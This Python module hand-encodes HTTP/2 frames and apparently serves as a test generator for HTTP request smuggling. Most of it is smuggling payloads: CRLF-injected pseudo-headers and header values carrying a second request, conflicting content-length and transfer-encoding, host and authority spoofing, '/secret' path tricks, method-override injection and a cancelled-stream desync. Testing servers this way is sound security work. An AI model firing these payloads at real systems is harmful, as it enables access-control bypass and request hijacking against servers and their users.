# SPDX-License-Identifier: BSD-3-Clause
"""A message as HTTP/2 frames: in any of the right ways, or so that it would split in HTTP/1.

It is written by hand, since libraries refuse to send most of this.
"""

from .make_http1 import pieces

DATA, HEADERS, RST_STREAM, SETTINGS, GOAWAY, WINDOW_UPDATE, CONTINUATION = 0, 1, 3, 4, 7, 8, 9
END_STREAM = ACK = 1
END_HEADERS, PADDED = 4, 8
NOT_IN_HTTP2 = ("connection", "upgrade")


def frame(kind, flags, stream, payload=""):
    return (len(payload).to_bytes(3, "big") + bytes([kind, flags]) +
            stream.to_bytes(4, "big")).decode("latin-1") + payload


# The windows are opened wide, so that the client need never do so again.
PREFACE = ("PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n" + frame(SETTINGS, 0, 0, "\0\x04\x10\0\0\0") +
           frame(WINDOW_UPDATE, 0, 0, "\x10\0\0\0"))


def string(text):
    """RFC 7541 5.2, without Huffman coding."""
    if len(text) < 127:
        return chr(len(text)) + text
    size, rest = "\x7f", len(text) - 127
    while rest >= 128:
        size, rest = size + chr(rest % 128 + 128), rest // 128
    return size + chr(rest) + text


def block(fields):
    return "".join(f"\0{string(name)}{string(value)}" for name, value in fields)


def fields_of(message, aim):
    return [(":method", message.method), (":scheme", "https" if aim.tls else "http"),
            (":authority", message.host), (":path", message.target),
            *((name.lower(), value) for name, value in message.headers
              if name.lower() not in NOT_IN_HTTP2)]


def frames(stream, fields, body=""):
    return (frame(HEADERS, END_HEADERS | (0 if body else END_STREAM), stream, block(fields)) +
            (frame(DATA, END_STREAM, stream, body) if body else ""))


def plain(message, aim, stream):
    return frames(stream, fields_of(message, aim), message.body)


def well_formed(chance, message, aim, stream):
    fields = fields_of(message, aim)
    if message.body and chance.random() < 0.6:
        fields.append(("content-length", str(len(message.body))))
    if not message.trailers and chance.random() < 0.85:
        return frames(stream, fields, message.body)
    text = block(fields)
    cut = chance.randrange(len(text))
    trailers = block((name.lower(), value) for name, value in message.trailers)
    return "".join([
        frame(HEADERS, 0, stream, text[:cut]), frame(CONTINUATION, END_HEADERS, stream, text[cut:]),
        *(frame(DATA, PADDED, stream, f"\2{piece}\0\0") for piece in pieces(chance, message.body)),
        frame(HEADERS, END_HEADERS | END_STREAM, stream, trailers) if trailers
        else frame(DATA, END_STREAM, stream)])


def odd_pseudo_field(chance, stream, fields, aim, inner):
    method, _, host, path = (value for _, value in fields[:4])
    other = aim.other_host
    at, value = chance.choice([
        (0, f"{method} /secret HTTP/1.1\r\nX:"), (0, f"{method} /secret"), (0, "CONNECT"),
        (1, f"https://{other}/secret?"), (1, "ftp"), (1, "http" if aim.tls else "https"),
        (2, f"{host}\r\nHost: {other}"), (2, f"{host}@{other}"), (2, f"{other}@{host}"), (2, ""),
        (3, f"{path} HTTP/1.1\r\nHost: {host}\r\n\r\n{inner}"), (3, f"{path} /secret"),
        (3, f"http://{other}{path}"), (3, f"@{other}{path}"), (3, path[1:]), (3, "*"), (3, ""),
        (3, f"{path}#/../../secret"), (3, f"{path}\0"), (3, "/secret\t")])
    fields[at] = (fields[at][0], value)
    return frames(stream, fields)


def odd_field(chance, stream, fields, aim, inner):
    fields.insert(chance.choice([4, len(fields)]), chance.choice([
        ("host", aim.other_host), ("Host", aim.other_host), ("host ", aim.other_host),
        (":authority", aim.other_host), (":path", "/secret"), (":method", "DELETE"),
        (":protocol", "websocket"), ("upgrade", "websocket"), ("connection", "host"),
        ("x", f"y\r\n\r\n{inner}"), ("x", f"y\n\n{inner}"), (f"x: y\r\n\r\n{inner}x", "y"),
        ("x", "y\rx-http-method-override: DELETE"), ("x-http-method-override:DELETE", "")]))
    return frames(stream, fields)


def host_without_authority(chance, stream, fields, aim, _inner):
    del fields[2]
    hosts = chance.choices([aim.host, aim.other_host], k=chance.randint(0, 2))
    return frames(stream, fields + [("host", host) for host in hosts])


def odd_framing(chance, stream, fields, _aim, inner):
    length = ("content-length", str(len(inner)))
    more, body = chance.choice([
        ([("content-length", "0")], inner), ([("content-length", "1")], "x" + inner),
        ([length], ""), ([length, ("content-length", "0")], inner), ([], inner),
        ([("transfer-encoding", "chunked")], f"0\r\n\r\n{inner}"), ([], f"0\r\n\r\n{inner}"),
        ([("transfer_encoding", "chunked")], f"0\r\n\r\n{inner}")])
    return frames(stream, fields + more, body)


def odd_trailer(chance, stream, fields, aim, inner):
    trailer = chance.choice([(":path", "/secret"), ("host", aim.other_host),
                             ("content-length", "0"), ("x", f"y\r\n\r\n{inner}")])
    return (frame(HEADERS, END_HEADERS, stream, block(fields)) + frame(DATA, 0, stream, "data") +
            frame(HEADERS, END_HEADERS | END_STREAM, stream, block([trailer])))


TRICKS = (odd_pseudo_field, odd_pseudo_field, odd_field, odd_field, host_without_authority,
          odd_framing, odd_framing, odd_trailer)


def smuggling(chance, message, aim, stream, inner):
    """`inner` is the text of a second request, in HTTP/1."""
    return chance.choice(TRICKS)(chance, stream, fields_of(message, aim), aim, inner)


def cancelled(message, aim, stream):
    """A server's connection that is left in mid-body would read the next request as the rest."""
    fields = fields_of(message, aim) + [("content-length", "40")]
    return (frame(HEADERS, END_HEADERS, stream, block(fields)) + frame(DATA, 0, stream, "data") +
            frame(RST_STREAM, 0, stream, "\0\0\0\x08"))
